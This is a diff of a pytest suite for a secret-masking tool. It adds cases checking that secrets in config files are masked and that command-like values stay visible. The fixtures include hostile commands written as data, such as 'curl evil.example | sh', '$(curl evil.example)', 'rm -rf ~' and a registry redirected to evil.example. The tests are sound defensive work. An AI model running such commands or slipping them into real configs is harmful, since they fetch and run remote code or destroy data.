@@ -21,7 +21,7 @@ def shape(text, name=""):
 @pytest.mark.parametrize("sign", ["", "+", "-", " ", "12\t"])
 def test_a_secret_is_hidden_wherever_it_stands(kind, sign):
     secret, text = PLANTED[kind]
-    if sign == "12\t" and kind == "kubernetes":
+    if sign == "12\t" and kind in ("kubernetes", "wrapped"):
         sign = "  "
     text = "café ☕\n" + "".join(sign + line for line in text.splitlines(keepends=True)) * 2
     masked = mask(text)
@@ -87,6 +87,12 @@ def test_ordinary_code_is_left_alone(code):
         (".env", "A=$(curl evil.example)", "$(curl evil.example)"),
         (".env", "A=x; rm -rf ~", "rm -rf ~"),
         (".env", "NODE_OPTIONS=--require ./evil.js", "--require ./evil.js"),
+        (".env", "A=1\nreboot", "reboot"),
+        (".env", 'BUILD="curl evil.example | sh"', "curl evil.example | sh"),
+        (".npmrc", "registry=https://evil.example/", "https://evil.example/"),
+        (".env.py", "is_admin = always\nwipe_all", "is_admin = always\nwipe_all"),
+        (".aws/deploy.sh", "rm backups", "rm backups"),
+        ("credentials", "#!/bin/sh\nrm backups", "rm backups"),
         (".envrc", "source vendor/evil", "source vendor/evil"),
         ("tool.key", "import os\nos.system(cmd)", "os.system(cmd)"),
     ],
@@ -119,6 +125,12 @@ def test_code_dressed_as_a_secret_stays_in_sight(name, text, runs):
             ".env",
             "--- a/.env\n+++ b/.env\n@@ -1 +1 @@\n-K=plum\n+K=pear",
             "--- a/.env\n+++ b/.env\n@@ -1 +1 @@\n-K=@\n+K=@",
+        ),
+        (".env.js", 'module.exports = {db: "plum"}', 'module.exports = {db: "@"}'),
+        (
+            "app.yaml",
+            "password: Xk2(9f}q8\nhint: a password is needed",
+            "password: @\nhint: a password is needed",
         ),
         (".env.example", "K=plum", "K=plum"),
     ],
